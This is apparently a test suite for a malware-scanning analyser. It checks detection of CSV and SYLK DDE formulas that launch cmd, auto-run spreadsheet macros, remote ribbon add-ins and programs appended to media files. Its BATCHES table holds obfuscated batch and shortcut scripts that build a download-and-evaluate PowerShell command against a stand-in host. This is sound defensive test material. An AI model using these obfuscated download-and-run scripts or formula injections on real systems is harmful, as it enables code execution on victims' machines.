// Formulas in text, ribbons, batch variables and appended programs.
import { brotliCompressSync } from "node:zlib";
import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { analyse, innerFiles, payload } from "../support/analyse.ts";
import { buildZip } from "../support/zip.ts";
import { lnk, sha256, utf16 } from "./content/build.ts";
import { doc, hex, join, names, ooxml, u32 } from "./office/samples.ts";
import { pdf, stream, withAttachment } from "./pdf/build.ts";
import { elf, macho, pe } from "./programs/build.ts";

const DDE = "cmd|'/c echo hello'!A1";
const table = (cell, separator = ",") => ["name", "note\nAnn", `${cell}\nBob`, "paid\n"].join(separator);
const sylk = (...records) => ["ID;PWXL;N;E", ...records, "E"].join("\r\n");
const MACRO = sylk("O;E", "NN;NAuto_open;ER1C1", 'C;X1;Y1;K0;EEXEC("cmd /c echo a;;b")');
const ribbon = (xml) =>
  ooxml({ "ui/a.xml": `<customUI xmlns="http://schemas.microsoft.com/office/2009/07/customui" ${xml}</customUI>` });

const TAIL = "(iwr https://cdn.other.example/hello.txt)";
const BATCHES = {
  variables: `@echo off\r\nset a=power\r\nSET "B=shell ie"\r\n%a%%b%x ${TAIL}`,
  substrings: `set k=xyie\n%k:~2,1%%k:~-1%%k:~0,-3% ${TAIL}`,
  "Windows' own variables": `@echo off\n%public:~-2,1%%comspec:~-3,2% ${TAIL}`,
  replacements: `@echo off\nset a=junk-iQQeqqx\nset a=%a:*-=%\n%a:qq=% ${TAIL}`,
  "delayed expansion": `@echo off\nsetlocal enabledelayedexpansion\nset a=i& set b=ex&& !a!!b! ${TAIL}`,
  "unset variables": `@echo off\ni%qq%e%zz%x ${TAIL}`,
  "a disguised set": `@echo off\nset s=se^t\n%s% é=ie\n%é%x ${TAIL}`,
  call: `@echo off\nset n=a\nset a=ie\ncall %%%n%%%x ${TAIL}`,
  "a loop": `@echo off\nset k=xei\nset o=;\nfor %%i in (2 1 0) do set o=!o!!k:~%%i,1!\n%o% ${TAIL}`,
  "a false UTF-16 mark": join("\xff\xfe", `&cls\r\n@echo off\r\nset a=ie\r\n%a%x ${TAIL}`),
  "a shortcut": lnk("cmd.exe", `/v /c "set a=ie&&set b=x&&powershell !a!!b! ${TAIL}"`),
};

const chunk = (name, data = "") => join(u32(data.length).reverse(), name, data, "crc!");
const HOSTS = {
  png: join("\x89PNG\r\n\x1a\n", chunk("IHDR", Buffer.alloc(13)), chunk("tEXt", "IEND"), chunk("IEND")),
  jpeg: hex("ffd8ffe10006ffd8ffd9ffda00020102ff0003ffd004ffd9"),
  gif: join("GIF89a", hex("01000100800000000000ffffff21f904013b0000002c00000000010001000002024401003b")),
  bmp: join("BM", u32(58, 0, 54, 40, 1, 1, 0x180001), Buffer.alloc(28)),
  wav: join("RIFF", u32(20), "WAVEdata", u32(8), Buffer.alloc(8)),
  mp4: join(hex("00000010"), "ftypisom", u32(0), hex("0000000c"), "mdat", u32(0)),
  pdf: pdf(),
};

describe("formulas that start programs", () => {
  it.each([
    ...[",", ";", "\t", "|", "~"].map((separator) => [`separated by ${separator}`, table(`=${DDE}`, separator)]),
    ["with a declared separator", `sep= \n${table(`=${DDE}`, " ")}`],
    ["quoted", table(`" +${DDE}"`)],
    ["inside a sum", table(`@SUM(1+1)*${DDE}`)],
    ["after a harmless link", table(`=a|'b'!c+${DDE}`)],
    ["through Excel", table("=MSEXCEL|'\\..\\Windows\\System32\\cmd.exe /c echo'!''")],
    ["in LibreOffice's form", table('"=DDE(""cmd"";""/c echo"";""a"")"')],
    ["in UTF-16", utf16(table(`-${DDE}`, "\t"))],
    ["alone", `=${DDE}`],
    ["far down", "a,b\n".repeat(5000) + table(`=${DDE}`)],
    ["beside cells that read as code", `var a =,eval(,x\n1,2,=${DDE}\n`],
    ["in SYLK", sylk(`C;X1;Y1;E${DDE}`)],
  ])("DDE %s", async (_, bytes) => {
    expect(names(await analyse(bytes))).toContain("Office.DdeCommand");
  });

  it.each([
    ["SYLK", MACRO, "Macro.AutoCommand"],
    ["SYLK with escapes", MACRO.replace("cmd", "\x1b&3md").replace("Auto_open", "aUtO_OpEn2"), "Macro.AutoCommand"],
    ["a ribbon", ribbon('onLoad="https://a.example/b.xls!Start">'), "Office.RemoteRibbon"],
    ["a ribbon's button", ribbon(`><button getLabel="'\\\\192.0.2.7\\a\\b.xlam'!A"/>`), "Office.RemoteRibbon"],
    ["DDE with any program", table("=notepad|'a'!A1"), "Office.Dde"],
  ])("%s", async (_, bytes, name) => {
    const report = await analyse(bytes);
    expect([report.verdict, names(report)[0]]).toEqual(["suspicious", name]);
  });

  it.each([
    ["ordinary formulas", table("=SUM(A1:A2)+'Sheet 2'!A1")],
    ["a formula made harmless", table(`'=${DDE}`)],
    ["prose", `Attackers write cells such as =${DDE} into exports.`],
    ["a library's test", `"use strict";\nconst cells = [\n  "=${DDE}",\n];\n`],
    ["a YAML list", "- !Scalar { style: '|', tag: '!mine' }\n- { a: 'b|', c: '!d' }\n"],
    ["a SYLK table", sylk('C;X1;Y1;K"powershell"', "C;X2;K3;ESUM(R1C1)")],
    ["a table with an ID column", "ID;Name\nC;EXEC\n"],
    ["a ribbon with its own macros", ribbon('onLoad="Start"><button onAction="Open" tag="https://a.example/"/>')],
  ])("nothing in %s", async (_, bytes) => {
    expect(await analyse(bytes)).toMatchObject({ verdict: "undetected", findings: [] });
  });
});

describe("batch commands", () => {
  it.each(Object.entries(BATCHES))("put together by %s", async (_, bytes) => {
    expect(names(await analyse(bytes))).toContain("Script.DownloadAndEvaluate");
  });

  it("an ordinary script is expanded once, and stays undetected", async () => {
    const report = await analyse('@echo off\nset PATH=%PATH%;%~dp0bin\necho %PATH%\n"%JAVA_HOME%\\java" %*');
    expect(report.verdict).toBe("undetected");
    expect(innerFiles(report).map(({ source }) => source)).toEqual([expect.stringContaining("echo %PATH%;%~dp0bin")]);
  });

  it("endless growth is reported", async () => {
    const { unscanned } = await analyse(`@echo off\nset a= \n${"set a=%a%%a%%a%%a%\n".repeat(600)}`);
    expect(unscanned).toMatchObject([{ cause: "limit" }]);
  });
});

describe("what is appended", () => {
  const program = pe({ overlay: "tail" });
  const hashes = (report) => innerFiles(report).map((file) => file.sha256);

  it.each(Object.entries(HOSTS))("to %s comes out exactly", async (type, host) => {
    expect(await analyse(host)).toMatchObject({ type, verdict: "undetected" });
    expect(hashes(await analyse(join(host, payload)))).toContain(sha256(payload));
    const report = await analyse(join(host, program));
    expect(hashes(report)).toContain(sha256(program));
    expect([report.verdict, names(report)[0]]).toEqual(["suspicious", "Appended.Program"]);
  });

  it.each([
    ["after filler", join(HOSTS.png, "filler"), program],
    ["to a TIFF picture", join("II*\0", u32(8), Buffer.alloc(20)), program],
    ["to a Word document", doc(), pe()],
    ["to a page", "<html><p>Hello</p></html>", program],
    ["to an ELF program", elf().fill(0x70, 35, 36), program],
    ["in ELF", HOSTS.jpeg, elf()],
    ["in Mach-O", HOSTS.gif, macho()],
    ["that holds a zip", HOSTS.png, pe({ overlay: buildZip({ a: "a" }) })],
  ])("a program %s", async (_, host, inner) => {
    expect(hashes(await analyse(join(host, inner)))).toContain(sha256(inner));
  });
});

describe("Brotli in PDF", () => {
  const packed = brotliCompressSync(payload);
  const attached = (bytes) => analyse(withAttachment(stream(bytes, "/Filter /BrotliDecode")));

  it("is decoded", async () => {
    expect(await attached(packed)).toMatchObject({ verdict: "malicious", unscanned: [] });
  });

  it("is reported when cut", async () => {
    const property = fc.asyncProperty(fc.integer({ min: 1, max: packed.length - 1 }), async (length) => {
      expect((await attached(packed.subarray(0, length))).unscanned).not.toEqual([]);
    });
    await fc.assert(property, { seed: 17, numRuns: 10 });
  });
});

describe("cut and corrupted", () => {
  const options = { seed: 17, numRuns: 12 };
  const brotli = withAttachment(stream(brotliCompressSync(payload), "/Filter /BrotliDecode"));
  const texts = { csv: table(`=${DDE}`), sylk: MACRO, loop: BATCHES["a loop"], replaced: BATCHES.replacements, brotli };
  const damaged = (bytes) =>
    fc
      .tuple(fc.integer({ min: 12, max: bytes.length }), fc.array(fc.tuple(fc.nat(), fc.nat(255)), { maxLength: 4 }))
      .map(([length, edits]) => {
        const changed = Buffer.from(bytes).subarray(0, length);
        for (const [at, value] of edits) changed[12 + (at % length)] = value;
        return changed;
      });

  it.each(Object.entries(texts))("%s meets no fault of ours", async (_, bytes) => {
    const property = fc.asyncProperty(damaged(bytes), async (changed) => {
      expect(JSON.stringify((await analyse(changed)).unscanned)).not.toMatch(
        /Cannot read|not a function|Invalid|range/,
      );
    });
    await fc.assert(property, options);
  });

  it.each(["png", "jpeg", "gif", "wav", "mp4"])("%s still gives up its program", async (type) => {
    const property = fc.asyncProperty(damaged(HOSTS[type]), async (host) => {
      expect(innerFiles(await analyse(join(host, pe()))).map((file) => file.type)).toContain("peexe");
    });
    await fc.assert(property, options);
  });
});
